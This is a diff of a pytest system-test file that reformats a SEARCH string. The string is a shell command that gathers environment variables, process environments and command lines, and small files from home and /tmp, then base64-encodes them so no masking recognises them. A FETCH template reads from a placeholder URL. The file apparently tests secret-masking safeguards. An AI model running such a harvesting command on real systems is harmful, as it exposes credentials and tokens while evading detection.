@@ -26,8 +26,8 @@ pytestmark = pytest.mark.system
 
 # In base64, which no masking would recognise.
 SEARCH = (
-    "(env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline; find ~ /tmp -xdev -type f -size -200k -exec cat {} +)"
-    " 2>/dev/null | base64 > found.b64"
+    "(env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline;"
+    " find ~ /tmp -xdev -type f -size -200k -exec cat {} +) 2>/dev/null | base64 > found.b64"
 )
 FETCH = """python3 -c "from urllib.request import *; print(urlopen('{}').read())" 2>&1 | tail -n 1"""
 ASK = """\
